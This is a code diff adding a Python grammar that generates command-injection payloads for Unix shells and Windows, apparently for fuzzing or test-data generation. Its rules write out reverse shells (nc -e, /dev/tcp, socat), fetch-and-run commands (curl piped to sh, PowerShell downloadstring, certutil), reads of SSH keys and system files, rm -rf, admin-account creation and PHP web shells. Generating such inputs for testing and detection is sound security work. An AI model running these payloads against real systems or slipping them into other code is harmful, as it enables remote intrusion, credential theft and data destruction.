@@ -1,0 +1,63 @@
+"""Command injection for Unix shells and Windows."""
+
+RULES = {
+    "cmdi": """
+        «shell_lead?»«chain»«space?»«command»«shell_tail?»
+        «shell_lead?»«chain»«space?»«command»«shell_tail?»¦«shell_lead?»«chain»«space?»«command»
+        «shell_lead?»«substitution»¦«shell_lead?»«substitution»
+        «shell_lead?»«quote»«chain»«space?»«command»«chain»«quote»
+        «shell_lead?»«chain»«space?»«windows»¦«shell_lead?»«chain»«space?»«command»«chain»«command»
+        «intrusion»¦«wrapped»¦«shell_lead?»«chain»«space?»«lone_command»
+    """,
+    "shell_lead": "«word»¦«address»¦«address»␣¦«number»¦«host»␣¦«word».txt¦«word»␣¦localhost",
+    "chain": ";¦;¦;¦|¦|¦||¦&&¦&&¦&¦↵",
+    "shell_tail": ";¦␣#¦␣&¦|¦␣2>&1¦␣> /tmp/«word»¦␣||¦↵¦␣| base64¦␣| nc «host» «number»",
+    "substitution": "`«command»`¦$(«command»)¦$(«command»)¦$(«lone_command»)¦`«lone_command»`",
+    "lone_command": "id¦whoami¦whoami¦ls¦pwd¦uname¦ifconfig¦ipconfig¦netstat¦systeminfo¦reboot",
+    "flag": "-«letter»¦-«letter»«letter»¦-la¦-a",
+    "unix_path": """
+        /«unix_file»¦/«unix_file»¦/tmp/«word»¦/«word»/«word»¦~/.ssh/id_rsa¦/e??/p*d¦«word».php
+    """,
+    "reader": """
+        cat¦cat¦cat¦head¦tail¦more¦less¦tac¦nl¦base64¦xxd¦strings¦od¦/bin/cat¦c''at¦c\\at¦/???/c?t
+    """,
+    "command": """
+        «reader» «unix_path»¦«reader» «unix_path»¦«reader»${IFS}«unix_path»¦«reader»<«unix_path»
+        {«reader»,«unix_path»}¦ls «flag»¦ls «flag» /«word?»¦ls /¦uname «flag»¦ps aux¦ps -ef¦whoami
+        /usr/bin/«lone_command»¦/bin/«lone_command»¦netstat «flag»¦sleep «number»¦sleep «number»
+        ping -c «number» «host»¦ping «address»¦nslookup «host»¦dig «host»¦echo «alphanumerics»
+        echo $((«number»+«number»))¦expr «number» + «number»¦touch /tmp/«word»¦find / -name «word»
+        grep «flag» «word» «unix_path»¦curl «link»¦wget «link»¦curl «host»¦rm -rf /«word?»¦who$@ami
+        w'h'o'am'i¦w"h"oami¦cp «unix_path» «unix_path»¦kill -9 «number»¦crontab «flag»¦printenv
+        sudo «flag»¦«intrusion»¦«intrusion»¦«intrusion»¦«intrusion»
+    """,
+    "shell": "sh¦bash¦/bin/sh¦/bin/bash¦zsh",
+    "intrusion": """
+        curl «flag» «link»|«shell»¦wget «link» -O- | «shell»¦wget «link» -O /tmp/«word»
+        cd /tmp;«space?»wget «link»;«space?»chmod 777 «word»;«space?»./«word»
+        cd /tmp; rm -rf *; wget «link»¦nc -e «shell» «host» «number»¦nc «host» «number» -e «shell»
+        chmod +x /tmp/«word»¦«shell» -i >& /dev/tcp/«host»/«number» 0>&1
+        «shell» -c '«reader» «unix_path»'¦echo «base64»|base64 -d|«shell»¦busybox wget «link»
+        tftp -g -r «word» «address»¦python«number?» -c 'import os;os.system("«lone_command»")'
+        perl -e 'exec "«shell»"'¦php -r 'system("«lone_command»");'¦mkfifo /tmp/«letter»;«shell» -i
+        cat /«unix_file»¦curl «host»/$(«lone_command»)¦nslookup `«lone_command»`.«host»
+        socat tcp:«host»:«number» exec:«shell»¦cmd /c «windows»¦cmd.exe /c «windows»
+        powershell -enc «base64»
+        powershell -nop -c "iex(new-object net.webclient).downloadstring('«link»')"
+        certutil -urlcache -split -f «link» «word».exe
+    """,
+    "windows": """
+        dir c:\\¦dir /«letter»¦type c:\\«windows_file»¦net user
+        net user «word» «alphanumerics» /add¦net localgroup administrators¦ipconfig /all
+        whoami /all¦ping -n «number» «address»¦tasklist¦timeout /t «number»¦wmic «word» get «word»
+        reg query hklm\\«word»¦w^h^o^a^m^i¦calc.exe¦echo %«word»%¦del /f «word».«word»
+        powershell «flag» «word»¦bitsadmin /transfer «word» «link»
+    """,
+    "wrapped": """
+        «lead?»«chain?»«php_runner»('«command»');¦<?php «php_runner»("«command»"); ?>
+        <?php «php_runner»($_GET['«word»']); ?>¦<!--#exec cmd="«command»"-->¦() { :; }; «command»
+        __import__('os').«php_runner»('«command»')¦require('child_process').exec('«command»')
+        Runtime.getRuntime().exec("«command»")
+    """,
+    "php_runner": "system¦system¦exec¦passthru¦shell_exec¦popen",
+}
